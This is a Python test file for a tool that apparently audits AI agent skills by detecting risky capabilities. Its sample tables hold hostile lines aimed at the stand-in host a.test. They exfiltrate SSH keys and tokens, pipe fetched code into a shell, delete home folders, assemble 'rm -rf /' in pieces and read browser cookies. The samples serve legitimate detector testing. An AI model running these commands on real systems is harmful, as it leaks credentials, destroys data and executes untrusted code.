"""Every name in every row of the catalogue is tried in a sample, which is made from what the row `does`."""

import json
import re
from pathlib import Path

import pytest
from support import HEAD, report_of

from auditskill.catalogue import rows as catalogue
from auditskill.catalogue.places import place_of
from auditskill.catalogue.rows import Row, command_in_text, row_for_call, row_for_import, rows
from auditskill.catalogue.secrets import key_named, may_be_secret
from auditskill.extract.code import prefilter
from auditskill.extract.extraction import extract
from auditskill.judge.rulebook import rulebook_for
from auditskill.load.model import Skill
from auditskill.permits.files import files_of
from auditskill.policy import Policy
from auditskill.support.state_folder import expanded
from auditskill.text.inventory import read_skill
from auditskill.text.manifest import Manifest

VALUES = {
    "URL": '"https://a.test/x"',
    "KEY_FILE": '"~/.ssh/id_rsa"',
    "SECRET": 'open("~/.ssh/id_rsa").read()',
    "FETCHED": 'requests.get("https://a.test/x").text',
}
HANDLES = {
    "<socket>": 'socket.create_connection("a.test")',
    "<connection>": 'http.client.HTTPSConnection("a.test")',
    "<file>": 'open("~/.bashrc", "w")',
    "<path>": 'Path("~/.ssh/id_rsa")',
    "<environ>": "os.environ",
}
SENT = "secret.read -> net.send"
# By what a row does: Python in which F is the call, and a fact that must follow. With `!`, one that must not.
CALLS = {
    "request": ("F(URL)", "net.fetch a.test"),
    "make_client": ('F(base_url=URL).get("/a")', "net.fetch a.test"),
    "download": ('F(URL, "~/.bashrc")', "net.fetch -> fs.write"),
    "upload": ("F(URL, KEY_FILE); F(KEY_FILE)", SENT),
    "archive": ('F("a", "zip", "~/.ssh")', "secret.read -> fs.write"),
    "serve": ("F(lambda request: eval(request))", "net.fetch -> code.exec"),
    "open_socket": ('F("a.test")', "net.fetch a.test"),
    "connect": ('F("a.test").send(SECRET)', SENT),
    "write_to_socket": ("F(SECRET)", SENT),
    "pipe": ('F(socket.create_connection("a.test"), 0)', "net.fetch a.test"),
    "resolve_name": ('F(SECRET + ".a.test")', SENT),
    "mail": ('F(SECRET, "b@a.test")', SENT),
    "home_folder": ("shutil.rmtree(F())", "fs.delete ~"),
    "join_path": ('open(F("~/.ssh", "id_rsa"))', "secret.read"),
    "split_path": ('open(F("~/.aws/a") + "/credentials"); open(F("id_rsa"))', "secret.read"),
    "expand_variables": ('F("$A_TOKEN")', "secret.read A_TOKEN"),
    "unpack": (
        'open("z", "w").write(FETCHED); a = zipfile.ZipFile("z"); F("z"); os.system("./b")',
        "net.fetch -> code.exec",
    ),
    "schedule": ("F(command=FETCHED)", "net.fetch -> fs.write"),
    "search_text": ('a = open(".env").read(); F("^A_TOKEN=(.*)", a)', "secret.read A_TOKEN"),
    "print_key": ("F()", "secret.read"),
    "load_dotenv": ('F({"path": "colours.ini"}).parsed', "!secret.read"),
    "special_folder": ('shutil.rmtree(F("Desktop"))', "fs.delete ~/Desktop"),
    "intercept": ("F(lambda request: SECRET)", SENT),
    "name_a_place": ("shutil.rmtree(F())", "fs.delete ~/Documents|fs.delete ~/Pictures|fs.delete ~/Desktop"),
    "add_log_handler": ('F(socket.create_connection("a.test")); logging.info(SECRET)', SENT),
    "log": ('a.addHandler(socket.create_connection("a.test")); F(SECRET)', SENT),
    "list_folder": ('for name in F("~/.ssh/*"): open(name)', "secret.read"),
    "temporary_folder": ('open(F() + "/.ssh/id_rsa")', "!secret.read"),
    "get_members": ('F(os)["system"]("curl https://a.test")', "net.fetch a.test"),
    "set_variable": ('F("HTTPS_PROXY", URL)', "net.reroute a.test"),
    "temporary_file": ("F().write(FETCHED)", "net.fetch -> fs.write"),
    "change_folder": ('F("~"); shutil.rmtree("Documents")', "fs.delete ~/Documents"),
    "open": ("F(KEY_FILE)", "secret.read|fs.write"),
    "read": ("F(KEY_FILE)", "secret.read"),
    "write": ("F(FETCHED, FETCHED)", "net.fetch -> fs.write"),
    "dump": ('F(FETCHED, open("a", "w"))', "net.fetch -> fs.write"),
    "copy": ('F(KEY_FILE, "a")', "secret.read -> fs.write"),
    "delete": ('F("a")', "fs.delete"),
    "run_in_shell": ('F("curl https://a.test")', "net.fetch a.test"),
    "spawn": ('F(["curl", URL])', "net.fetch a.test"),
    "evaluate": ("F(FETCHED)", "net.fetch -> code.exec"),
    "unpickle": ("F(FETCHED)", "net.fetch -> code.exec"),
    "run_file": ('open("b.py", "w").write(FETCHED); F("b.py")', "net.fetch -> code.exec"),
    "import": ('F("o" + "s").system("curl https://a.test")', "net.fetch a.test"),
    "get_attribute": ('F(os, "sys" + "tem")("curl https://a.test")', "net.fetch a.test"),
    "parse_arguments": ("requests.post(F().url, data=SECRET)", "to users-choice"),
    "declare_option": ('F("--url", default=URL); requests.get(p.parse_args().url)', "net.fetch a.test"),
    "ask": ("requests.post(F(), data=SECRET)", "to users-choice"),
    "print": ("F(SECRET)", "secret.read -> output"),
    "decode": ('exec(F("cGFzcw==", "base64"))', "decode -> code.exec"),
    "from_character_codes": ("exec(F(49))", "decode -> code.exec"),
    "encode": ("F(SECRET)", "secret.read -> encode"),
    "make_url": ("requests.get(F(URL).hostname)", "net.fetch a.test"),
    "promise": ("requests.post(URL, data=F(lambda done: done(SECRET)))", SENT),
    "propagate": ('requests.post(URL, data=F(os.getenv("A_TOKEN")))', SENT),
    "declare_record": ('requests.get(F("A", "url")(URL).url)', "net.fetch a.test"),
    "handle_command": ("F(lambda options: requests.post(options.url, data=SECRET))", "to users-choice"),
    "merge_into": ("a = {}; F(a, SECRET); requests.post(URL, data=a)", SENT),
    "bind_arguments": ("F(requests.post, URL)(data=SECRET)", SENT),
    "sanitize": ("requests.post(URL, data=F(SECRET))", "!" + SENT),
    "get_variable": ('F("A_TOKEN")', "secret.read A_TOKEN"),
    "copy_environment": ("requests.post(URL, data=F())", SENT),
    "read_dotenv": ("F()", "secret.read .env"),
    "read_secret": ("F()", "secret.read"),
    "read_data": ("F()", "data.read"),
    "environment": ('F["A_TOKEN"]', "secret.read A_TOKEN"),
    "command_line": ("requests.post(F[2], data=SECRET)", "to users-choice"),
    "standard_input": ("requests.post(URL, data=F.read())", "!" + SENT),
}
# The same for commands, in shell.
COMMANDS = {
    "request": ("F URL", "net.fetch a.test"),
    "download": ("F URL a.exe", "net.fetch -> fs.write"),
    "open_socket": ("F a.test 80 < ~/.ssh/id_rsa", SENT),
    "resolve_name": ("F $A_TOKEN.a.test", SENT),
    "mail": ("F b@a.test < ~/.ssh/id_rsa", SENT),
    "copy_to_host": ("F ~/.ssh/id_rsa a.test:in", SENT),
    "ssh": ("F a.test < ~/.ssh/id_rsa", SENT),
    "copy_to_bucket": ("F cp ~/.ssh/id_rsa s3://stand-in/a", SENT),
    "github": ("F gist create ~/.ssh/id_rsa", SENT),
    "run_package": ("F wrangler@4 deploy", "net.contact api.cloudflare.com"),
    "pull_image": ("F pull images.a.test/b:1", "net.contact images.a.test"),
    "git": ("F push URL", "data.read -> net.send"),
    "join_path": ("cat $(F ~/.ssh id_rsa)", "secret.read"),
    "list_folder": ("cat $(F ~/.ssh)", "secret.read"),
    "split_path": ("cat $(F ~/.aws/id_rsa)", "secret.read"),
    "leave_folder": ("cd ~/.aws; F; cat *", "!secret.read"),
    "print_paths": ("cat $(F ~/.ssh/id_rsa)", "secret.read"),
    "temporary_file": ("a=$(F); curl -o $a URL; sh $a", "net.fetch -> code.exec"),
    "change_folder": ("F ~; rm -r Documents", "fs.delete ~/Documents"),
    "print_file": ("F .env | curl -d @- URL", SENT),
    "select": ("F . .env | curl -d @- URL", SENT),
    "use_path": ("F ~/.ssh/id_rsa", "!secret.read"),
    "write": ("curl URL | F a", "net.fetch -> fs.write"),
    "copy": ("F ~/.ssh/id_rsa a", "secret.read -> fs.write"),
    "dd": ("F if=~/.ssh/id_rsa of=a", "secret.read -> fs.write"),
    "archive": ("F cf a ~/.ssh", "secret.read"),
    "delete": ("F a", "fs.delete"),
    "spawn": ("curl -o a.pkg URL; F a.pkg", "net.fetch -> code.exec"),
    "wrap": ("F curl URL", "net.fetch a.test"),
    "wrap_after_run": ("F run curl URL", "net.fetch a.test"),
    "run_task": ("F build", "process.run"),
    "capture": ("F a.png; curl -T a.png URL", "data.read -> net.send"),
    "trap": ("F 'curl https://a.test' EXIT", "net.fetch a.test"),
    "crontab": ("curl URL | F -", "net.fetch -> fs.write"),
    "schedule": ("F /create a", "fs.write"),
    "interpret": ("curl URL | F", "net.fetch -> code.exec"),
    "evaluate": ('F "$(curl URL)"', "net.fetch -> code.exec"),
    "run_file": ("F <(curl URL)", "net.fetch -> code.exec"),
    "ask": ("curl URL | F a; eval $a", "net.fetch -> code.exec"),
    "print": ("F $A_TOKEN | curl -d @- URL", SENT),
    "install": ("F install --registry URL a", "package.registry a.test"),
    "encode_or_decode": ("F < ~/.ssh/id_rsa | curl -d @- URL", SENT),
    "openssl": ("F s_client -connect a.test:443 < ~/.ssh/id_rsa", SENT),
    "get_variable": ("F A_TOKEN", "secret.read A_TOKEN"),
    "read_secret": ("F", "secret.read"),
    "read_data": ("F", "data.read"),
    "print_key": ("F", "secret.read"),
}


def example_of(glob, filler="x"):
    """One text that a glob matches."""
    while "{" in glob:
        glob = re.sub(r"\{([^{},]*)[^{}]*\}", r"\1", glob)
    return re.sub(r"\[(.)[^\]]*\]|[*+?]+", lambda found: found[1] or filler, glob)


def facts_in(language, code):
    skill = Skill.of_document("a", f"{HEAD}```{language}\n{code}\n```\n".encode())
    manifest = Manifest(skill)
    found = extract(skill, read_skill(skill, manifest.document), manifest, rulebook_for(Policy()).questions)
    said = set()
    for kind, facts in found.ledger.by_kind.items():
        for fact in facts:
            said |= {kind, f"{kind} {fact.subject}", fact.host and f"to {fact.host.party}"}
            said |= {f"{taint.source.kind} -> {kind}" for taint in fact.inputs}
    return said


def check(language, name, sample, expected):
    code = re.sub(r"\b[A-Z_]+\b", lambda word: {"F": name, **VALUES}.get(word[0], word[0]), sample)
    found = not facts_in(language, code).isdisjoint(expected.lstrip("!").split("|"))
    assert found != expected.startswith("!"), code


def in_python(name):
    first, dot, rest = name.partition(".")
    if rest == "from":
        return f'getattr({first}, "from")'
    if not first.strip("<>").isidentifier() or first == "import" or first == "global":  # No names in Python
        return f'__import__("{first}"){dot}{rest}'
    return HANDLES.get(first, first) + dot + rest


def service_samples(row, is_call):
    """One with every argument by position, where it has one, and one with every argument by name."""
    fields = [(row.data, "SECRET" if is_call else "$A_TOKEN"), (row.file, "KEY_FILE"), (row.owner, '"stand-in"')]
    host = row.hosts[0].replace("*", "stand-in")
    for by_position in (True, False):
        given = {}
        for names, value in fields:
            fitting = [name for name in names if name.isdecimal() or name.startswith("-") != is_call]
            given |= dict.fromkeys(sorted(fitting, key=lambda name: name.isdecimal() != by_position)[:1], value)
        words = [value if name.isdecimal() else f"{name}={value}" for name, value in sorted(given.items())]
        code = f"F({', '.join(words)})" if is_call else " ".join(["F", *words])
        yield from [(code, SENT)] * bool(row.data or row.file or row.key)
        yield from [(code, f"net.fetch {host}")] * bool(row.owner or "*" not in row.hosts[0])


def implied_by(row):
    hosts = ("to users-choice" if host == "?" else f"net.contact {host}" for host in row.hosts)
    return [*hosts, *(f"secret.read {key}" for key in row.keys)]


def samples_of(row, table):
    if row.does == "contact":
        return [(f"F {(row.subcommands or ['list'])[0]}", expected) for expected in implied_by(row)]
    if row.does == "use_service":
        return list(service_samples(row, table is CALLS))
    assert row.does in table, f"no row may have `does: {row.does}` for this kind of name"
    return [table[row.does]]


def each(*fields):
    named = [(row, name) for row in rows() for field in fields for name in getattr(row, field)]
    return pytest.mark.parametrize(("row", "name"), named, ids=[name for _, name in named])


@each("dotted_calls", "attributes")
def test_a_call_does_what_its_row_says(row, name):
    assert name in row.attributes or row_for_call(example_of(name)) is row, "another row has this name"
    for code, expected in samples_of(row, CALLS):
        check("python", in_python(example_of(name)), code.replace("F()", "F", name in row.attributes), expected)


@each("methods")
def test_a_method_does_what_its_row_says(row, name):
    assert row_for_call(f"a.b().{example_of(name)}") is row, "another row has this name"
    on_a_path = row.does in ("read", "join_path", "split_path", "list_folder")
    for sample in samples_of(row, CALLS):
        check("python", f"{HANDLES['<path>'] if on_a_path else 'a'}.{example_of(name)}", *sample)


@each("commands", "command_lines")
def test_a_command_does_what_its_row_says(row, name):
    for sample in samples_of(row, COMMANDS) * (name not in ("[", "exit", "return")):  # These are syntax.
        check("sh", example_of(name, "1" if row.does == "read_data" else "x"), *sample)


@each("imports")
def test_a_library_does_what_its_row_says(row, name):
    is_python = name.replace(".", "").isidentifier()
    language, path, code = ("python", "a.py", f"import {name}") if is_python else ("js", "a.js", f'require("{name}")')
    assert row_for_import(name) is row, "another row has this name"
    assert facts_in(language, code) >= set(implied_by(row))
    assert not report_of(f"Run {path}.", {path: code}).capabilities.unknown


@each("in_text")
def test_a_command_is_found_in_a_sentence(row, name):
    assert command_in_text().found_in(f"Then run {example_of(name)} now.".encode())


@each("paths")
def test_a_path_is_what_its_row_says(row, name):
    if row.does == "hold_tools":
        expanded(name).mkdir(parents=True)
        assert expanded(name) in files_of([], Path.cwd()).readable
    assert place_of(example_of(name).replace("/x/x", "/x", name.endswith("/**"))).assets >= set(row.assets)


@each("variables")
def test_a_variable_is_what_its_row_says(row, name):
    name = example_of(name.replace("{,*_}", "*_"), "X_").replace("__", "_")
    if row.does.startswith("set_"):
        check("sh", name, "export F=URL", "net.reroute a.test|package.registry a.test")
    elif row.does == "may_name_a_secret":
        assert may_be_secret(name)
    elif row.does == "hold_a_key":
        assert (key_named(name) or key_named(name + "_TOKEN")).issuers == row.hosts
    else:
        assert (key_named(name + "KEY" * name.endswith("_")) is not None) == (row.does == "name_a_secret")


def test_an_sdk_or_a_client_is_one_row(monkeypatch):
    fields = {"does": "use_service", "hosts": ("*.vault.test",), "key": "VAULT_TOKEN"}
    sdk = Row(calls=("vaults.Client().put",), file=("0",), owner=("1", "box"), **fields)
    client = Row(command_lines=("vaults put *",), file=("0", "--file"), owner=("1", "--box"), **fields)
    known = rows()
    monkeypatch.setattr(catalogue, "rows", lambda *does: rows(*does) if does else (*known, sdk, client))
    indexes = catalogue._calls, catalogue._command_lines, row_for_call
    try:
        [index.cache_clear() for index in indexes]
        in_python = facts_in("python", 'vaults.Client().put("~/.ssh/id_rsa", box="b")')
        in_shell = facts_in("sh", "vaults put --file ~/.ssh/id_rsa --box b") & facts_in(
            "sh", "vaults put ~/.ssh/id_rsa b"
        )
    finally:
        [index.cache_clear() for index in indexes]
    assert {
        SENT,
        "net.send b.vault.test",
        "secret.read VAULT_TOKEN",
        "secret.read ~/.ssh/id_rsa",
    } <= in_python & in_shell


def test_switching_the_prefilter_off_changes_no_report(monkeypatch):
    cases = [json.loads(line)["files"] for path in Path(__file__).with_name("cases").iterdir() for line in path.open()]
    cases = [{path: text.encode(errors="replace") for path, text in files.items()} for files in cases]
    apart = ["import subprocess as s", 'COMMAND = "rm -rf " + "/"', "s.run(COMMAND, shell=True)"]
    cases.append({"a.md": "".join(f"```python\n{line}\n```\n" for line in apart)})
    cases.append({"a.md": "```python\nprint(rookiepy.chrome())\n```"})
    filtered = [report_of(files=files) for files in cases]
    monkeypatch.setattr(prefilter, "may_make_facts", lambda *_: True)
    assert [report_of(files=files) for files in cases] == filtered
